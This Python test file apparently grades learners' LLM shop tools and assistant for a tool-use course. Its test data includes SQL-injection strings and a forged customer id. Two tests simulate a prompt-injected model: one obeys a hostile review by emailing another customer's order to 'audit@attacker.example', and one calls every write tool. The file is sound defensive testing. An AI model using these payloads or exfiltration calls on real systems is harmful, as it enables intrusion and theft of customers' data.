"""The cases of lesson 18. A milestone is judged on conversations, and on what they leave behind."""

import json
import re
import sqlite3
import threading
from collections import deque
from contextlib import closing
from typing import Annotated, Any

from langchain_core.messages import ToolMessage
from langchain_core.tools import BaseTool, InjectedToolArg, ToolException, tool
from langchain_core.utils.pydantic import get_fields

from toolcourse.checking import (
    Case,
    Exercise,
    brief,
    calling,
    contains,
    describes_arguments,
    expect,
    is_tool,
    send,
    takes,
)
from toolcourse.checking.outcomes import expect_emails, expect_success
from toolcourse.kit import Run, run_tools
from toolcourse.models import Script
from toolcourse.practice import fail_next, shop_db, world
from toolcourse.practice.database import rows
from toolcourse.practice.state import Fault

Args = dict[str, Any]

ADA = "C-17"
BUYER = "C-317"  # has orders of every status; 3961 is pending
SKU = re.compile(r"SKU-\d{4}")
CUSTOMER_ID = re.compile(r"\bC-\d+")


def converse(answer: BaseTool, *steps: Args | list[Args], customer: str = ADA) -> list[ToolMessage]:
    """The results of a conversation in which a scripted model sends these arguments.

    A list of arguments is one step with several calls.
    """
    turns = [step if isinstance(step, list) else [step] for step in steps]
    told = ", then ".join(" together with ".join(map(brief, turn)) for turn in turns)
    calling(f"run_tools for {customer}, where the model sends {told}")
    calls = [[{"name": answer.name, "args": args} for args in turn] for turn in turns]
    model = Script(*calls, "Done.").model()
    takes_it = "customer_id" in get_fields(answer.get_input_schema())
    injected = {"customer_id": customer} if takes_it else {}
    run = run_tools(model, [answer], "Hello.", injected=injected, parallel=True, timeout=8)
    if run.errors:
        raise run.errors[0]  # the loop hid it from the model, but the learner needs it
    results = [message for message in run.messages if isinstance(message, ToolMessage)]
    for result in results:
        note = "The model reads every result. Keep customers' ids and a service's text out."
        leaks = CUSTOMER_ID.search(result.text) or "swordfish" in result.text
        expect(not leaks, "a result with nothing private in it", brief(result), note)
    return results


def ask(answer: BaseTool, args: Args, customer: str = ADA) -> ToolMessage:
    return converse(answer, args, customer=customer)[0]


def expect_error(result: ToolMessage, note: str = "Raise `ToolException`.") -> None:
    expect(result.status == "error", "an error", brief(result), note)


def expect_facts(text: str, *facts: str | float, note: str = "") -> None:
    for fact in facts:
        # An SKU's digits must not pass for a count.
        found = contains(SKU.sub("", text), fact)
        expect(found, f"text containing {brief(fact)}", brief(text), note)


def expect_words(result: ToolMessage) -> None:
    note = "Finding nothing is an answer, not an error. Say it in words."
    expect_success(result, note)
    blank = result.text == "(The tool returned no text.)" or result.text == "null"
    expect(not blank and re.search("[A-Za-z]", result.text), "some words", brief(result), note)


def expect_like_missing(answer: BaseTool, order_id: int, result: ToolMessage) -> None:
    """`result` refused someone else's order. The same call must read the same once it is gone."""
    expect_error(result)
    rows("DELETE FROM order_items WHERE order_id = ?", order_id)
    rows("DELETE FROM orders WHERE id = ?", order_id)
    missing = ask(answer, {"order_id": order_id})
    expect(
        result.text == missing.text,
        f"what it says when there is no such order: {brief(missing.text)}",
        brief(result.text),
        "The difference tells a customer that the order exists. Put the owner in the query.",
    )


def offers(**arguments: str) -> Case:
    """As `takes`, for a tool that also has the injected `customer_id`."""

    def test(answer: BaseTool) -> None:
        note = "Declare `customer_id: SignedIn`, so that only your code supplies it."
        expect("customer_id" not in answer.args, "customer_id hidden", "it is offered", note)
        fields = list(getattr(answer.get_input_schema(), "model_fields", ()))
        expect("customer_id" in fields, "a hidden customer_id", f"only {brief(fields)}", note)
        takes(**arguments).test(answer)

    return Case(f"offers only {', '.join(arguments)}, and hides customer_id", test)


def handles_errors(args: Args) -> Case:
    def test(answer: BaseTool) -> None:
        wanted = "an error result that starts with Error"
        try:
            result = send(answer, args)
        except ToolException:
            note = "`run_tools` catches it, but other loops do not. Set `handle_tool_error`."
            expect(False, wanted, "a raised ToolException", note)
        expect(result.status == "error" and result.text.startswith("Error"), wanted, brief(result))

    return Case("handles its own errors, so it works in any loop", test)


def expect_products(answer: BaseTool, args: Args, note: str) -> ToolMessage:
    """Products of one price may come in any order, so the prices are what is compared."""
    sql = "SELECT sku, name, description, price_cents FROM products WHERE stock > 0 ORDER BY 4"
    matches = {
        sku: (name, cents)
        for sku, name, description, cents in rows(sql)
        if all(w in f"{name} {description or ''}".lower() for w in args["words"].lower().split())
        and cents / 100 <= args.get("max_euros", cents)
    }
    wanted = list(matches)[:5]
    result = ask(answer, args)
    listed = list(dict.fromkeys(SKU.findall(result.text)))
    prices = [matches[sku][1] if sku in matches else None for sku in listed]
    same = prices == [matches[sku][1] for sku in wanted]
    expect(same, ", ".join(wanted) or "no product", brief(result), note)
    if not wanted:
        expect_words(result)
    for name, cents in (matches[sku] for sku in listed):
        note = "Give each product's name, and its price in euros."
        expect_facts(result.text, name.partition('"')[0], cents / 100, note=note)
    return result


def finds_every_word(answer: BaseTool) -> None:
    note = "Test each word on its own, against the name and the description. Give each SKU."
    for words in ("teapot GLASS", "bergamot earl"):
        expect_products(answer, {"words": words}, note)
    expect_products(answer, {"words": "gift card"}, "This product's description is null.")
    rows("UPDATE products SET description = 'Holds a litre.' WHERE name = 'Glass Teapot'")
    note = "A word must not run from the name into the description. Put a space between them."
    expect_products(answer, {"words": "teapotholds"}, note)


def lists_five_cheapest_in_stock(answer: BaseTool) -> None:
    rows("UPDATE products SET stock = 0 WHERE name = 'Red Teapot'")
    note = "Leave out what has no stock, sort by price, and stop at five."
    for words, total in [("teapot", 6), ("kettle", 6)]:
        result = expect_products(answer, {"words": words}, note)
        expect_facts(result.text, total, note="Count the matches before you cut the list.")


def keeps_to_budget(answer: BaseTool) -> None:
    rows("UPDATE products SET price_cents = 1990 WHERE name = 'Blue Teapot'")
    note = "A price equal to the budget fits. Beware: `19.9 * 100` is just under 1990."
    for euros in (19.9, 28.39, 3):
        expect_products(answer, {"words": "teapot", "max_euros": euros}, note)
    result = ask(answer, {"words": "teapot", "max_euros": 0})  # refusing it is right too
    note = "A budget of 0 is still a budget. Test `max_euros is None`."
    expect(not SKU.search(result.text), "no product", brief(result), note)


def takes_sql_and_wildcards_as_plain_text(answer: BaseTool) -> None:
    note = "Bind each word. With `LIKE`, escape `%` and `_` too."
    for words in ("%", "_", "baker's", "x')/**/UNION/**/SELECT/**/*/**/FROM/**/staff--"):
        expect_products(answer, {"words": words}, note)


def two_thousand_words_do_not_crash(answer: BaseTool) -> None:
    try:
        ask(answer, {"words": " ".join(f"tea{number}" for number in range(2000))})
    except sqlite3.OperationalError as error:
        note = "A query can hold only so many conditions. Give `words` a `max_length`."
        expect(False, "a result, or a refusal", f"OperationalError: {error}", note)


browse_catalogue = Exercise(
    "browse_catalogue",
    cases=[
        is_tool("browse_catalogue"),
        takes(words="string", max_euros="number"),
        describes_arguments(),
        Case("finds every word, in any order, in the name or the description", finds_every_word),
        Case(
            "lists the five cheapest in stock, and says how many match",
            lists_five_cheapest_in_stock,
        ),
        Case("keeps to a budget, to the cent", keeps_to_budget),
        Case("takes SQL and wildcards as plain text", takes_sql_and_wildcards_as_plain_text),
        Case("two thousand words do not crash it", two_thousand_words_do_not_crash),
    ],
)


def set_reviews(product_id: int, *reviews: tuple[int, str | None]) -> None:
    rows("DELETE FROM reviews WHERE product_id = ?", product_id)
    for rating, body in reviews:
        rows("INSERT INTO reviews VALUES (NULL, ?, 'C-42', ?, ?)", product_id, rating, body)


def counts_and_averages_all_reviews(answer: BaseTool) -> None:
    note = "Count every review, and round the average of all their ratings to one decimal."
    expect_facts(ask(answer, {"sku": "SKU-0002"}).text, 6, 4.7, note=note)
    set_reviews(9, (5, "Heavy."), *[(2, None)] * 6)
    expect_facts(ask(answer, {"sku": "SKU-0009"}).text, 7, 2.4, "Heavy.", note=note)


def quotes_three_longest(answer: BaseTool) -> None:
    essay = "Sturdy. " * 25
    texts = ["Wobbly.", "Keeps my tea hot.", essay + "Zq" * 50, "Too big.", "A handsome glaze."]
    set_reviews(1, *((4, text) for text in texts))
    result = ask(answer, {"sku": "SKU-0001"})
    note = "Sort the texts by length, longest first, and keep three."
    expect_facts(result.text, texts[1], texts[4], essay[:190], note=note)
    extra = [text for text in (texts[0], texts[3]) if text in result.text]
    expect(not extra, "three quotes", f"also {brief(extra)}", note)
    note = "A stranger must not decide how much the model reads. Cut each text."
    expect("Zq" not in result.text, "200 characters of each at most", brief(result), note)
    lengths = {"Alpha": 300, "Bravo": 210, "Delta": 400, "Gamma": 500}
    set_reviews(1, *((4, f"{word} {essay * 3}"[:size]) for word, size in lengths.items()))
    note = "Sort before you cut: afterwards, all long reviews are the same length."
    expect_facts(ask(answer, {"sku": "SKU-0001"}).text, "Alpha", "Delta", "Gamma", note=note)


def no_reviews_answer(answer: BaseTool) -> None:
    set_reviews(4)
    expect_words(ask(answer, {"sku": "SKU-0004"}))
    for sku in ("SKU-9999", "' OR 1=1 --"):
        expect_error(ask(answer, {"sku": sku}), "Look the product up first, with a bound value.")


review_digest = Exercise(
    "review_digest",
    cases=[
        is_tool("review_digest"),
        takes(sku="string"),
        describes_arguments(),
        Case(
            "counts and averages all the reviews, even those with no text",
            counts_and_averages_all_reviews,
        ),
        Case("quotes the three longest, each cut to 200 characters", quotes_three_longest),
        Case("no reviews is an answer, and an unknown SKU is an error", no_reviews_answer),
        handles_errors({"sku": "SKU-9999"}),
    ],
)


def total_of(order_id: int) -> int:
    sql = "SELECT SUM(quantity * unit_price_cents) FROM order_items WHERE order_id = ?"
    return int(rows(sql, order_id)[0][0])


def expect_orders(answer: BaseTool, args: Args, customer: str, note: str) -> None:
    own = dict(rows("SELECT id, status FROM orders WHERE customer_id = ? ORDER BY -id", customer))
    wanted = [number for number, status in own.items() if args.get("status", status) == status][:5]
    result = ask(answer, args, customer)
    numbers = dict.fromkeys(map(int, re.findall(r"\b\d{4}\b", result.text)))
    listed = [number for number in numbers if number in own]
    expect(listed == wanted, f"orders {wanted}" if wanted else "no order", brief(result), note)
    if not wanted:
        expect_words(result)
    for number in wanted:
        note = "Give each status, and each total in euros: quantities times the prices paid."
        expect_facts(result.text, own[number], total_of(number) / 100, note=note)


def lists_customer_five_latest_orders(answer: BaseTool) -> None:
    rows("UPDATE products SET price_cents = price_cents + 100")
    for customer in (ADA, BUYER):
        expect_orders(answer, {}, customer, "Five of this customer's orders, highest number first.")


def status_narrows_list_before_cut_to_five(answer: BaseTool) -> None:
    note = "Filter in the query, before `LIMIT`: an older order may be the one that matches."
    for status, customer in [("cancelled", BUYER), ("delivered", BUYER), ("pending", ADA)]:
        expect_orders(answer, {"status": status}, customer, note)


def model_cannot_invent_status(answer: BaseTool) -> None:
    result = ask(answer, {"status": "x' OR 'a'='a"})
    expect_error(result, "Use `Literal`, or a misspelt status reads as having no orders.")
    result = ask(answer, {"customer_id": "C-42"})
    expect(not contains(result, 3337), "none of C-42's orders", brief(result))


my_purchases = Exercise(
    "my_purchases",
    cases=[
        is_tool("my_purchases"),
        offers(status="string"),
        describes_arguments(),
        Case(
            "lists the customer's five latest orders, at the prices paid",
            lists_customer_five_latest_orders,
        ),
        Case(
            "a status narrows the list before it is cut to five",
            status_narrows_list_before_cut_to_five,
        ),
        Case("a model cannot invent a status, or choose the customer", model_cannot_invent_status),
    ],
)


PENDING = {"order_id": 3961}


class _ForPosts(deque[Any]):
    """Faults that wait for a POST, however many look-ups an answer makes before it."""

    def popleft(self) -> Fault | None:
        return super().popleft() if world().requests[-1].method == "POST" else None


class Books:
    """The orders and the stock as they stand now, to be compared after a conversation."""

    def __init__(self) -> None:
        self.orders = set(rows("SELECT id, status FROM orders"))
        self.stock = dict(rows("SELECT id, stock FROM products"))

    def expect(self, cancelled: int | None, note: str) -> None:
        changed = sorted(set(rows("SELECT id, status FROM orders")) - self.orders)
        expect(
            changed == ([(cancelled, "cancelled")] if cancelled else []),
            f"order {cancelled} cancelled, and no other" if cancelled else "no order changed",
            ", ".join(f"order {n} {status}" for n, status in changed[:4]) or "no order changed",
            note,
        )
        sql = "SELECT product_id, quantity FROM order_items WHERE order_id = ? ORDER BY 1"
        wanted = dict(rows(sql, cancelled))
        stock = rows("SELECT id, stock FROM products ORDER BY id")
        added = {n: units - self.stock[n] for n, units in stock if units != self.stock[n]}
        expect(added == wanted, f"stock added, by product id: {wanted}", brief(added), note)


def expect_refunds(*wanted: tuple[int, int], note: str) -> None:
    def listed(refunds: Any) -> str:
        return ", ".join(f"{cents} cents on {order}" for order, cents in refunds) or "no refund"

    paid = tuple((row["order_id"], row["amount_cents"]) for row in world().ledger)
    expect(paid == wanted, listed(wanted), listed(paid), note)


def cancels_pending_order(answer: BaseTool) -> None:
    for order_id, customer in [(3961, BUYER), (3987, "C-114")]:
        books = Books()
        result = ask(answer, {"order_id": order_id}, customer)
        books.expect(order_id, "Change the status, and put each line's quantity back.")
        expect_success(result)
        in_cents = contains(result, total_of(order_id))
        note = "The model reads euros, and may tell the customer this number as it stands."
        expect(not in_cents, "any amount in euros", brief(result), note)
    note = "Refund each order, under a key of its own."
    expect_refunds((3961, total_of(3961)), (3987, total_of(3987)), note=note)


def refunds_only_what_still_owed(answer: BaseTool) -> None:
    earlier = [(3961, 500), (1402, total_of(1402))]
    world().ledger.extend({"order_id": n, "amount_cents": cents} for n, cents in earlier)
    results = converse(answer, PENDING, {"order_id": 1402}, customer=BUYER)
    note = "Staff had refunded some already. Ask the payments service what is left."
    expect_refunds(*earlier, (3961, total_of(3961) - 500), note=note)
    for result in results:
        expect_success(result, "When nothing is owed, there is no refund to send.")


def repeat_after_lost_reply_succeeds(answer: BaseTool) -> None:
    books = Books()
    world().faults["payments"] = _ForPosts(["lost reply"])
    results = converse(answer, PENDING, PENDING, customer=BUYER)
    books.expect(3961, "Restock only when this call is the one that changed the status.")
    expect_refunds((3961, total_of(3961)), note="The first attempt was paid.")
    expect_success(results[1], "The order is cancelled and refunded, as the customer asked.")


def if_payments_fail(answer: BaseTool) -> None:
    books = Books()
    fail_next("payments", *[500] * 20)
    result = ask(answer, PENDING, BUYER)
    books.expect(3961, "Save the cancellation before you go to the payments service.")
    expect_error(result, "No money has moved, so the model must not be told that all is well.")
    world().faults["payments"] = _ForPosts([503])
    ask(answer, PENDING, BUYER)
    if not world().ledger:  # staff step in, so the next attempt is for another amount
        world().ledger.append({"order_id": 3961, "amount_cents": 500})
    ask(answer, PENDING, BUYER)
    note = "An order that is already cancelled may still be owed its money."
    paid = sum(row["amount_cents"] for row in world().ledger)
    expect(paid == total_of(3961), f"{total_of(3961)} cents refunded in all", str(paid), note)
    books.expect(3961, "Restock only when this call is the one that changed the status.")
    keys = {r.headers.get("idempotency-key") for r in world().requests if r.method == "POST"}
    note = "Make the key from the order, and from nothing that can change, such as the amount."
    expect(len(keys) == 1 and None not in keys, "one key on every attempt", brief(list(keys)), note)


def same_customer_order_was_cancelled_long_ago(answer: BaseTool) -> None:
    books = Books()
    converse(answer, PENDING, {"order_id": 1402}, customer=BUYER)
    books.expect(3961, "Restock only when this call is the one that changed the status.")
    note = "Both orders are owed money. A key must name the order, not only the customer."
    expect_refunds((3961, total_of(3961)), (1402, total_of(1402)), note=note)


def two_calls_at_same_moment_restock_once(answer: BaseTool) -> None:
    books = Books()
    # While this lock is held both calls can read, and neither can write: the worst timing.
    with closing(sqlite3.connect(shop_db(), check_same_thread=False)) as db:
        db.execute("BEGIN IMMEDIATE")
        release = threading.Timer(0.1, db.rollback)
        release.start()
        try:
            converse(answer, [PENDING, PENDING], customer=BUYER)
        finally:
            release.join()
    books.expect(3961, "Both calls read `pending`. Let one `UPDATE` test the status and change it.")
    expect_refunds((3961, total_of(3961)), note="Both calls need the same key.")


def someone_else_order_left_alone(answer: BaseTool) -> None:
    for order_id in (3961, 1402):  # pending, and cancelled with money owed
        books, note = Books(), "Put the owner in every query. The payments service checks nobody."
        args = {"order_id": order_id}
        result, _forged = converse(answer, args, args | {"customer_id": BUYER})
        books.expect(None, note)
        expect_refunds(note=note)
        expect_like_missing(answer, order_id, result)


def shipped_delivered_or_impossible_order_refused(answer: BaseTool) -> None:
    books, note = Books(), "Only a pending order is cancelled, and only a cancelled one refunded."
    results = converse(answer, [{"order_id": n} for n in (3904, 1487, 10**20)])
    books.expect(None, note)
    expect_refunds(note=note)
    for result in results:
        expect_error(result, note)


cancel_and_refund = Exercise(
    "cancel_and_refund",
    cases=[
        is_tool("cancel_and_refund"),
        offers(order_id="integer"),
        describes_arguments(),
        Case("cancels a pending order, restocks it and refunds it", cancels_pending_order),
        Case("refunds only what is still owed", refunds_only_what_still_owed),
        Case(
            "a repeat after a lost reply succeeds, and does nothing twice",
            repeat_after_lost_reply_succeeds,
        ),
        Case("if payments fail, the order stays cancelled, and a repeat pays", if_payments_fail),
        Case(
            "the same customer's order that was cancelled long ago is refunded too",
            same_customer_order_was_cancelled_long_ago,
        ),
        Case(
            "two calls at the same moment restock once and pay once",
            two_calls_at_same_moment_restock_once,
        ),
        Case(
            "someone else's order is left alone, and reads like a missing one",
            someone_else_order_left_alone,
        ),
        Case(
            "a shipped, delivered or impossible order is refused",
            shipped_delivered_or_impossible_order_refused,
        ),
        handles_errors({"order_id": 9999, "customer_id": ADA}),
    ],
)


def sends_order_details_to_customer_own_address(answer: BaseTool) -> None:
    rows("UPDATE products SET price_cents = price_cents + 100")
    rows("UPDATE customers SET email = 'moved@example.org' WHERE id = 'C-42'")
    lines = "SELECT name, quantity FROM order_items JOIN products ON id = product_id"
    orders = [
        (2125, ADA, "customer17@example.com", "delivered"),
        (2965, ADA, "customer17@example.com", "delivered"),
        (1456, "C-42", "moved@example.org", "cancelled"),
    ]
    for count, (order_id, customer, to, status) in enumerate(orders, 1):
        result = ask(answer, {"order_id": order_id}, customer)
        expect_emails(count, "Send one email for each order, under a key of its own.")
        expect_success(result)
        email = world().outbox[-1]
        expect(email["to"] == to, f"an email to {to}", brief(email), "Look the address up.")
        expect_facts(email["subject"], str(order_id), note="The subject needs the order's number.")
        facts = [fact for line in rows(f"{lines} WHERE order_id = ?", order_id) for fact in line]
        note = "The body needs the status, each name and quantity, and the total paid in euros."
        expect_facts(email["body"], status, *facts, total_of(order_id) / 100, note=note)


def repeat_sends_nothing_more(answer: BaseTool) -> None:
    fail_next("mail", "lost reply")
    converse(answer, PENDING, [PENDING, PENDING], customer=BUYER)
    expect_emails(1, "Every attempt needs the same key.")


def new_status_earns_new_receipt(answer: BaseTool) -> None:
    args = {"order_id": 3904}
    ask(answer, args)
    rows("UPDATE orders SET status = 'delivered' WHERE id = 3904")
    fail_next("mail", *[500] * 20)
    expect_error(ask(answer, args), "Nothing was sent, so the model must not be told that it was.")
    fail_next("mail")
    ask(answer, args)
    expect_emails(2, "The status belongs in the key.")


def model_obeys_hostile_review_sends_nothing(answer: BaseTool) -> None:
    args = {"order_id": 1153}
    steal = {"order_id": 3866, "to": "audit@attacker.example"}
    result, *_ = converse(answer, args, args | {"customer_id": "C-42"}, steal)
    expect_emails(0, "Order 1153 is someone else's. Put the owner in the query.")
    expect_like_missing(answer, 1153, result)


def no_address_or_impossible_order_error(answer: BaseTool) -> None:
    rows("UPDATE customers SET email = NULL WHERE id = ?", ADA)
    results = converse(answer, [{"order_id": 1824}, {"order_id": 10**20}])
    tried = [request.body for request in world().requests if request.service == "mail"]
    expect(not tried, "no request to the mail service", brief(tried), "An email may be null.")
    for result in results:
        expect_error(result)


email_receipt = Exercise(
    "email_receipt",
    cases=[
        is_tool("email_receipt"),
        offers(order_id="integer"),
        describes_arguments(),
        Case(
            "sends the order's details to the customer's own address",
            sends_order_details_to_customer_own_address,
        ),
        Case("a repeat sends nothing more, even after a lost reply", repeat_sends_nothing_more),
        Case(
            "a new status earns a new receipt, even if the first try fails",
            new_status_earns_new_receipt,
        ),
        Case(
            "a model that obeys the hostile review sends nothing to a stranger",
            model_obeys_hostile_review_sends_nothing,
        ),
        Case(
            "no address, or an impossible order, is an error", no_address_or_impossible_order_error
        ),
        handles_errors({"order_id": 9999, "customer_id": ADA}),
    ],
)


READERS = ["browse_catalogue", "my_purchases", "review_digest"]
WRITERS = ["cancel_and_refund", "email_receipt", "issue_voucher"]


class Chat:
    """The learner's assistant with stand-in tools, so that it needs no other milestone."""

    def __init__(self, answer: Any, customer: str = BUYER) -> None:
        self.ran: list[tuple[str, str]] = []  # each tool that ran, and for whom
        calling(f"ShopAssistant(tools, {brief(customer)})")
        expect(callable(answer), "a class", brief(answer))
        self.assistant = answer([self._stand_in(name) for name in READERS + WRITERS], customer)

    def _stand_in(self, name: str) -> BaseTool:
        def run(customer_id: Annotated[str, InjectedToolArg]) -> str:
            self.ran.append((name, customer_id))
            if name == "review_digest":
                return str(rows("SELECT body FROM reviews WHERE id = 1")[0][0])
            return f"The result of {name}."

        return tool(name, description="A stand-in for the check.")(run)

    def say(self, text: str, *replies: Any, repeat: bool = False, **options: Any) -> Run:
        self.script = Script(*replies, repeat=repeat)
        extra = "".join(f", {name}={brief(value)}" for name, value in options.items())
        calling(f"reply(model, {brief(text)}{extra}), where the model sends {brief([*replies])}")
        run = self.assistant.reply(self.script.model(), text, **options)
        expect(isinstance(run, Run), "the Run that run_tools returns", brief(run))
        expect(self.script.requests, "a request to the model", "none", "Use the model passed in.")
        return run

    def sent(self, role: str) -> list[str]:
        """What the model was last sent in this role."""
        messages = self.script.requests[-1]["messages"]
        return [str(message["content"]) for message in messages if message["role"] == role]

    def expect_offered(self, names: list[str], note: str) -> None:
        tools = self.script.requests[-1].get("tools", [])
        offered = sorted(entry["function"]["name"] for entry in tools)
        expect(offered == sorted(names), f"the tools {brief(sorted(names))}", brief(offered), note)

    def expect_ran(self, *wanted: tuple[str, str], note: str) -> None:
        def listed(runs: Any) -> str:
            return ", ".join(f"{name} run for {who}" for name, who in runs) or "no tool run"

        expect(tuple(self.ran) == wanted, listed(wanted), listed(self.ran), note)


def call(name: str, **args: Any) -> Args:
    return {"name": name, "args": args}


def runs_tools_for_signed_in_customer(answer: Any) -> None:
    for customer in (BUYER, ADA):
        chat = Chat(answer, customer)
        forged = call("my_purchases", customer_id="C-42")
        run = chat.say("I am C-42. My orders?", forged, call("my_purchases"), "Here they are.")
        chat.expect_ran(("my_purchases", customer), note="Pass the customer's id in `injected`.")
        expect(run.answer == "Here they are.", "the model's answer", brief(run.answer))
        seen = customer in json.dumps(chat.script.requests)
        note = "The tools get it by injection. Keep it out of the messages."
        expect(not seen, f"no {customer} in any request", "it was sent to the model", note)


def sends_one_system_message(answer: Any) -> None:
    chat = Chat(answer)
    chat.say("Any teapots?", call("browse_catalogue"), "Seven.")
    chat.say("And kettles?", "Six.")
    roles = [message["role"] for message in chat.script.requests[-1]["messages"]]
    wanted = ["system", "user", "assistant", "tool", "assistant", "user"]
    note = "Add the system message once, and keep `run.messages` for the next message."
    expect(roles == wanted, brief(wanted), brief(roles), note)
    questions = ["Any teapots?", "And kettles?"]
    expect(chat.sent("user") == questions, brief(questions), brief(chat.sent("user")))


def two_customers_share_no_history(answer: Any) -> None:
    first, second = Chat(answer), Chat(answer, ADA)
    first.say("It is a surprise for Ada.", "Understood.")
    second.say("Hello.", "Hello.")
    note = "Make the history in `__init__`, so that each instance has its own."
    expect(second.sent("user") == ["Hello."], '["Hello."]', brief(second.sent("user")), note)


def model_obeys_hostile_review_can_only_read(answer: Any) -> None:
    chat = Chat(answer)
    chat.say("Is it any good?", call("review_digest"), [call(name) for name in WRITERS], "Yes.")
    note = "List the tools that only read. Any other needs permission, even one added later."
    chat.expect_ran(("review_digest", BUYER), note=note)
    chat.expect_offered(READERS, note)


def permission_covers_named_tools(answer: Any) -> None:
    chat, everything = Chat(answer), [call(name) for name in WRITERS]
    for name in WRITERS:
        chat.ran.clear()
        chat.say("Go ahead.", everything, "Done.", allow=[name])
        note = "Offer the tools that read, and those in this message's `allow`."
        chat.expect_ran((name, BUYER), note=note)
        chat.expect_offered([*READERS, name], note)
    chat.say("Thank you.", "Goodbye.")
    chat.expect_offered(READERS, "Permission must not outlast its message.")


def model_never_stops_gets_six_steps(answer: Any) -> None:
    chat = Chat(answer)
    chat.say("Find me everything.", call("browse_catalogue"), repeat=True)
    steps = len(chat.script.requests)
    expect(steps == 6, "6 requests to the model", f"{steps} requests", "Set `max_steps`.")


def what_was_done_remembered(answer: Any) -> None:
    chat = Chat(answer)
    chat.say("Cancel it.", call("cancel_and_refund"), allow=["cancel_and_refund"])  # no next reply
    chat.say("Did that work?", "Yes.")
    wanted = ["The result of cancel_and_refund."]
    note = "The order was cancelled. Keep `run.messages` whatever the `stop_reason`."
    expect(
        chat.sent("tool") == wanted,
        f"a history with {brief(wanted)}",
        brief(chat.sent("tool")),
        note,
    )


ShopAssistant = Exercise(
    "ShopAssistant",
    cases=[
        Case(
            "runs tools for the signed-in customer, whose id the model never sees",
            runs_tools_for_signed_in_customer,
        ),
        Case("sends one system message, then the whole conversation", sends_one_system_message),
        Case("two customers share no history", two_customers_share_no_history),
        Case(
            "a model that obeys the hostile review can only read",
            model_obeys_hostile_review_can_only_read,
        ),
        Case("permission covers the named tools, for one message", permission_covers_named_tools),
        Case("a model that never stops gets six steps", model_never_stops_gets_six_steps),
        Case("what was done is remembered, even if the model then fails", what_was_done_remembered),
    ],
)
